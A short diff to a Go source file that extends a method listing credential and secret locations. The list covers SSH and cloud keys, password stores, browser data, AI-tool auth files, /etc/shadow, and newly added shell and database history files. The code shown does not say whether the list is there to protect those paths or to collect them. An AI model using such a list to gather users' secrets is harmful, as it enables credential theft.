@@ -119,11 +119,12 @@ func (u account) credentials() []string {
 	paths := slices.Concat(
 		under(u.getenv("HOME"), `.ssh .aws .azure .gnupg .kube .docker/config.json .netrc .git-credentials .pgpass .my.cnf .pypirc
 			.vault-token .password-store .terraform.d/credentials.tfrc.json .gem/credentials .cache/huggingface/token
-			.bash_history .zsh_history .mozilla Library/Keychains Library/Cookies
+			.bash_history .zsh_history .zhistory .sh_history .history .histfile .psql_history .mysql_history .rediscli_history
+			.mozilla Library/Keychains Library/Cookies
 			.hermes/.env .hermes/auth.json .hermes/config.yaml .hermes/state.db .claude .claude.json .codex .gemini .openclaw .pi`),
 		under(u.folder("XDG_CONFIG_HOME", ".config"), `gcloud gh hub glab-cli git/credentials op bws rclone sops containers/auth.json
 			github-copilot google-chrome chromium BraveSoftware`),
-		under(u.folder("XDG_DATA_HOME", ".local/share"), "keyrings kwalletd opencode/auth.json"),
+		under(u.folder("XDG_DATA_HOME", ".local/share"), "keyrings kwalletd fish/fish_history opencode/auth.json"),
 		under(u.folder("CARGO_HOME", ".cargo"), "credentials credentials.toml"),
 		under(u.getenv("HERMES_HOME"), ".env auth.json config.yaml state.db"),
 		under("/etc", "shadow shadow- gshadow gshadow- ssh/ssh_host_rsa_key ssh/ssh_host_ecdsa_key ssh/ssh_host_ed25519_key"),
